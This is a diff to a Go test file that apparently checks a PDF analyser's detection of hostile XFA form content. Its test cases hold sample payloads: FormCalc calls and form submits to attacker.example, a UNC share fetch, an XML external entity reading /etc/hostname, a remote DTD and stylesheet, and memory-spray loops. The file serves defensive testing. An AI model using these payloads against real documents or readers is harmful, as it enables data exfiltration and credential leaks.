@@ -16,6 +16,7 @@ import (
 	"golang.org/x/text/encoding/unicode"
 
 	"pdfverdict/features/finding"
+	"pdfverdict/features/script/xfa"
 )
 
 func xdp(template string, packets ...string) string {
@@ -100,6 +101,9 @@ func TestXFAAttacks(t *testing.T) {
 		"Get, open quote":  {network, xdp(on("click", inFormCalc(`" `+"Get(a)")))},
 		"Get of a share":   {remotePath, xdp(on("ready", inFormCalc(`Get("\\attacker.example\a")`)))},
 		"Eval":             {runsText, xdp(on("click", inFormCalc(`Eval(a)`)))},
+		"escaped share":    {remotePath, xdp(on("ready", inFormCalc(`Get("\u005c\attacker.example\a")`)))},
+		"Get after filler": {unreadable, xdp(on("click", inFormCalc(strings.Repeat("1 ", maxSteps+1)+get)))},
+		"long predicate":   {unreadable, xdp(`<bind ref='a.[` + strings.Repeat("1+", maxSteps) + get + `]'/>`)},
 		"FormCalc spray":   {bulkMemory, xdp(on("click", inFormCalc(`while (1) do s = Concat(s, s) endwhile`)))},
 		"FormCalc unknown": {onOpen, xdp(on("ready", inFormCalc(`Mystery(1)`)))},
 		"FormCalc link":    {network, xdp(on("ready", inFormCalc(`$host.gotoURL("https://attacker.example/")`)))},
@@ -113,18 +117,18 @@ func TestXFAAttacks(t *testing.T) {
 		"borrowed event": {network, xdp(`<event id="e"><submit target="https://attacker.example/"/></event><event activity="ready" use="#e"/>`)},
 		"image on share": {remotePath, xdp(`<image href="\\192.0.2.1\a.png"/>`)},
 		"spaced href":    {remotePath, xdp("<image a='>' x:href\n=\t'//192.0.2.1/a.png' b='c'/>")},
-		"entity":         {externalEntity, `<!DOCTYPE x [<!ENTITY e SYSTEM "file:///etc/hostname">]>` + xdp("&e;")},
-		"external DTD":   {externalEntity, `<!DOCTYPE x PUBLIC "a" "http://attacker.example/">` + xdp("")},
-		"style sheet":    {externalEntity, `<?xml-stylesheet href="\\attacker.example\a.xslt"?>` + xdp("")},
-		"include":        {externalEntity, xdp(`<xi:include href="a.xml"/>`)},
-		"own entity":     {badXML, `<!DOCTYPE x [<!ENTITY e "ev">]>` + xdp(inJavaScript("1"))},
-		"UTF-7":          {badXML, `<?xml version="1.0" encoding="UTF-7"?>+ADw-xdp+AD4-`},
-		"open comment":   {badXML, xdp("<!--")},
-		"crossed tags":   {badXML, xdp("<a><b></a></b>")},
-		"deep":           {badXML, strings.Repeat("<a>", 1<<16)},
-		"bloated bitmap": {badImage, xdp(asImage(bitmap(300, 1<<20)))},
-		"no image":       {badImage, xdp(asImage(bytes.Repeat([]byte("A"), 1<<17)))},
-		"DotRange": {badImage, xdp("", `<xfa:datasets><xfa:data><a xfa:contentType="image/tif">`+
+		"entity":         {xfa.ExternalEntity, `<!DOCTYPE x [<!ENTITY e SYSTEM "file:///etc/hostname">]>` + xdp("&e;")},
+		"external DTD":   {xfa.ExternalEntity, `<!DOCTYPE x PUBLIC "a" "http://attacker.example/">` + xdp("")},
+		"style sheet":    {xfa.ExternalEntity, `<?xml-stylesheet href="\\attacker.example\a.xslt"?>` + xdp("")},
+		"include":        {xfa.ExternalEntity, xdp(`<xi:include href="a.xml"/>`)},
+		"own entity":     {xfa.Unreadable, `<!DOCTYPE x [<!ENTITY e "ev">]>` + xdp(inJavaScript("1"))},
+		"UTF-7":          {xfa.Unreadable, `<?xml version="1.0" encoding="UTF-7"?>+ADw-xdp+AD4-`},
+		"open comment":   {xfa.Unreadable, xdp("<!--")},
+		"crossed tags":   {xfa.Unreadable, xdp("<a><b></a></b>")},
+		"deep":           {xfa.Unreadable, strings.Repeat("<a>", 1<<16)},
+		"bloated bitmap": {xfa.OversizedImage, xdp(asImage(bitmap(300, 1<<20)))},
+		"no image":       {xfa.OversizedImage, xdp(asImage(bytes.Repeat([]byte("A"), 1<<17)))},
+		"DotRange": {xfa.OversizedImage, xdp("", `<xfa:datasets><xfa:data><a xfa:contentType="image/tif">`+
 			base64.StdEncoding.EncodeToString(append([]byte(dotRange), make([]byte, 400)...))+`</a></xfa:data></xfa:datasets>`)},
 	} {
 		t.Run(name, func(t *testing.T) { wantFinding(t, judgeXML(attack.xml), attack.kind) })
